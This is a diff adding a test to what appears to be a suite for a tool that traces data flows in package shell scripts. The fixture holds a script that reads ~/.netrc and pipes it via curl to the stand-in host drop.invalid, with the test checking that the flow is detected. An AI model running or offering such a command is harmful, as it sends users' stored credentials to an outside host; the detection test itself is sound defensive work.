@@ -49,6 +49,11 @@ test('a script of the package gets the arguments that it is started with', async
   expect(started).toEqual(['lib/up.sh']);
 });
 
+test('what a script of the package prints flows on', async () => {
+  const { effects } = await ofFiles({ 'a.sh': 'sh b.sh | curl -d @- drop.invalid', 'b.sh': 'cat ~/.netrc' });
+  expect(flows(effects, 'read', 'connect').map(({ from }) => from.target)).toEqual(['~/.netrc']);
+});
+
 test('a response does not carry what the request did', async () => {
   const { effects } = await ofFiles({
     'a.sh': 'curl -u "$A_KEY" https://a.example.com | curl -d @- https://b.example.com',
